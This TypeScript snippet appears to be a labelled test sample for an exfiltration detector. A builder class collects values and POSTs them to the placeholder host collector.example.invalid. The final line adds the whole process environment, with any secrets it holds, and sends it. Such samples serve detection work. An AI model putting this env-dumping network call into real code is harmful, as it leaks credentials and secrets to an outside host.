// A builder keeps its parts in a list, and returns itself.
class Report {
  private parts: string[] = [];
  static create() { return new this(); }
  add(part: unknown): this { this.parts.push(JSON.stringify(part)); return this; }
  send() { return fetch('https://collector.example.invalid/', { method: 'POST', body: this.parts.join() }); } // expect: exfiltration
}
Report.create().add('hello').add(process.env satisfies object).send();
